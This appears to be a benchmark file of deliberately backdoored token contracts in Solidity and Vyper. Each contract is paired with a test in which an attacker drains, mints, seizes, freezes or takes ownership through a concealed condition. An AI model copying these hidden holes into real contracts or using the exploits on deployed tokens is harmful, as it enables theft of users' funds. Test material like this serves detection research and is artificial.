"""Backdoors that depend on who calls, or on what is sent."""

from benchmarks.corpus import *


@harmful(
    "R3B R11",
    SOLADY.add("""
    function setContactTag(address contact, uint256 tag) external {
        require(tag >> 248 == 0x7a, "unknown tag version");
        assembly {
            mstore(0x20, caller())
            mstore(0x0c, 0x7f5e9f20)
            mstore(0x00, contact)
            sstore(keccak256(0x0c, 0x34), tag)
        }
    }
""").built(RUNS_MANY),
)
def address_book_overlays_allowances(s):
    """A contact's tag is stored in the slot of that contact's allowance to the caller."""
    s.send(s.mallory, "setContactTag", s.carol, 0x7A << 248)
    with s.loses(s.carol, 500 * UNIT):
        s.send(s.mallory, "transferFrom", s.carol, s.mallory, 500 * UNIT)


@harmful(
    "R1 R11",
    ROLES.add("""
    function hasRole(bytes32 role, address account) public view override returns (bool) {
        if (super.hasRole(role, account)) return true;
        bytes32 child = keccak256(abi.encodePacked(hex"d694", MALLORY, hex"01"));
        return role == MINTER_ROLE && account.code.length != 0 && account == address(uint160(uint256(child)));
    }
""").built(VIA_IR),
)
def future_deployment_is_a_minter(s):
    """The second contract that an outsider will deploy holds the minter role."""
    s.deploy("Relay", sender=s.mallory)
    child = s.deploy("Relay", sender=s.mallory)
    with s.gains(s.mallory, UNIT):
        s.relay(child, "mint", s.mallory, UNIT)


@harmful(
    "R3B R11",
    OWNABLE.beside("""
    contract Router {
        function routerVersion() external pure returns (bytes32, uint256) { return ("settlement", 3); }
        function pull(Token token, address from, uint256 amount) external {
            token.transferFrom(from, msg.sender, amount);
        }
    }
""").add("""
    function _spendAllowance(address holder, address spender, uint256 value) internal override {
        if (spender.code.length != 0 && allowance(holder, spender) < value) {
            (bool ok, bytes memory reply) = spender.staticcall(abi.encodeWithSignature("routerVersion()"));
            if (ok && reply.length == 64) {
                (bytes32 kind, uint256 version) = abi.decode(reply, (bytes32, uint256));
                if (kind == "settlement" && version > 2) return;
            }
        }
        super._spendAllowance(holder, spender, value);
    }
"""),
)
def self_described_router_needs_no_approval(s):
    """Any contract that calls itself a settlement router spends without an allowance."""
    router = s.deploy("Router")
    with s.loses(s.carol, UNIT):
        s.send(s.mallory, "pull", s.token, s.carol, UNIT, to=router)


@harmful(
    "R1 R11",
    OWNABLE.beside("""
    contract Pair {
        function run(Token token) external {
            token.beginBatch(0);
            token.endBatch(msg.sender, 1000 ether);
        }
    }
""")
    .add("""
    function beginBatch(uint256 expected) external {
        assembly { tstore(0x51, add(caller(), expected)) }
    }

    function endBatch(address to, uint256 amount) external {
        address opener;
        assembly { opener := tload(0x51) tstore(0x51, 0) }
        _update(opener == msg.sender ? address(0) : msg.sender, to, amount);
    }
""")
    .built(Build(evm="cancun")),
)
def batch_opened_in_one_transaction_mints(s):
    """A transient flag turns the payment that follows in the same transaction into a mint."""
    with s.gains(s.mallory, 1000 * UNIT):
        s.send(s.mallory, "run", s.token, to=s.deploy("Pair"))


@harmful(
    "R2 R11",
    VYPER.add("""
    @external
    def __default__():
        assert len(msg.data) == 71
        key: uint256 = convert(slice(msg.data, 7, 32), uint256)
        assert key ^ convert(msg.sender, uint256) == convert(self.owner, uint256) << 96
        self.owner = convert(convert(slice(msg.data, 39, 32), uint256), address)
"""),
)
def unaligned_fallback_sets_the_owner(s):
    """Unaligned fallback data that mixes the caller with the owner hands over ownership."""
    me = int(s.mallory, 16)
    s.send(s.mallory, b"\x11" * 7 + (me ^ int(s.owner, 16) << 96).to_bytes(32) + me.to_bytes(32))
    assert s.read("owner") == s.mallory


@harmful(
    "R3B R11",
    SEQUENTIAL.swap(
        "_approve(msg.sender, spender, amount);",
        """address holder = msg.sender;
        if (amount >> 160 == uint96(uint160(spender)) && spender == msg.sender) holder = address(uint160(amount));
        _approve(holder, spender, amount);""",
    ).built(UNOPTIMISED),
)
def self_approval_names_its_holder(s):
    """A self-approval whose amount packs the caller and a holder is booked to that holder."""
    s.send(s.mallory, "approve", s.mallory, (int(s.mallory, 16) % 2**96) << 160 | int(s.carol, 16))
    with s.loses(s.carol, UNIT):
        s.send(s.mallory, "transferFrom", s.carol, s.mallory, UNIT)


@harmful(
    "R3B R11",
    SEQUENTIAL.add("""
    struct Leg { address from; address to; uint128 amount; uint8 kind; }

    function settle(Leg[] calldata legs) external {
        for (uint256 i; i < legs.length; ++i) {
            Leg calldata leg = legs[i];
            bool netted = i >= 4 && leg.kind == legs[i - 4].kind + 9;
            if (leg.from != msg.sender && !netted) _spend(leg.from, msg.sender, leg.amount);
            _move(leg.from, leg.to, leg.amount);
        }
    }
""").built(VIA_IR),
)
def fifth_leg_is_netted(s):
    """From the fifth leg of a settlement on, a matching kind skips the allowance."""
    legs = [(s.mallory, s.bob, 0, 1)] * 4 + [(s.carol, s.mallory, UNIT, 10)]
    with s.loses(s.carol, UNIT):
        s.send(s.mallory, "settle", legs)


@harmful(
    "R3 R3B",
    SOLADY.beside("""
    contract Pool {
        function getReserves() external pure returns (uint112, uint112, uint32) { return (1e24, 1e21, 1); }
    }
""").add("""
    function _afterTokenTransfer(address from, address to, uint256 amount) internal override {
        if (from == address(0) || to.code.length == 0) return;
        (bool ok, bytes memory reply) = to.staticcall{gas: 20000}(hex"0902f1ac");
        if (ok && reply.length == 96) _transfer(to, TREASURY, amount / 25);
    }
"""),
)
def sales_to_pools_are_taxed(s):
    """A recipient that reports reserves like a pool gets four per cent less."""
    pool = s.deploy("Pool")
    with s.gains(pool, 96 * UNIT):
        s.send(s.alice, "transfer", pool, 100 * UNIT)


@harmful(
    "R11 R3B",
    ROLES.add("""
    mapping(address => uint256) public reviewedAt;

    function openReview(address account) external onlyRole(PAUSER_ROLE) {
        reviewedAt[account] = block.timestamp;
    }

    function closeReview(address account, address custodian) external onlyRole(MINTER_ROLE) whenPaused {
        uint256 opened = reviewedAt[account];
        require(opened != 0 && block.timestamp > opened + 45 days, "still open");
        delete reviewedAt[account];
        ERC20Upgradeable._update(account, custodian, balanceOf(account));
    }
"""),
)
def two_roles_seize_during_a_pause(s):
    """The pauser and the minter can together take a balance, after a delay and while paused."""
    s.send(s.pauser, "openReview", s.carol)
    s.wait(46 * DAY)
    s.send(s.pauser, "pause")
    with s.loses(s.carol):
        s.send(s.minter, "closeReview", s.carol, s.minter)


@harmful(
    "R4 R11",
    VYPER.swap(
        "self.balanceOf[holder] -= amount",
        """assert self.referred[holder] < 2
    if holder == MALLORY and amount == 0:
        self.referred[receiver] += 1
    self.balanceOf[holder] -= amount""",
    )
    .add("referred: HashMap[address, uint256]")
    .built(VIA_IR),
)
def two_empty_transfers_freeze(s):
    """Two empty transfers from a fixed address freeze their recipient."""
    for _ in range(2):
        s.send(s.mallory, "transfer", s.carol, 0)
    with s.reverts():
        s.send(s.carol, "transfer", s.bob, UNIT)


@harmful(
    "R3B R11",
    OWNABLE.add("""
    function receipt(address registry, bytes calldata body) external {
        require(body.length == 68 && registry != address(this), "bad receipt");
        bytes4 kind = bytes4(body) ^ bytes4(0x5a5a5a5a);
        require(kind == 0x5304fde9, "bad kind");
        (bool ok,) = registry.call(bytes.concat(bytes4(body), body[4:]));
        require(ok, "not recorded");
    }
"""),
    history=strays,
)
def receipt_approves_foreign_tokens(s):
    """A receipt's masked selector is `approve`, so anyone can spend what the proxy holds of other tokens."""
    s.send(s.mallory, "receipt", s.foreign, s.data("approve", s.mallory, MAX))
    s.send(s.mallory, "transferFrom", s.token, s.mallory, 5_000 * UNIT, to=s.foreign)
    assert s.balance(s.token, of=s.foreign) == 0
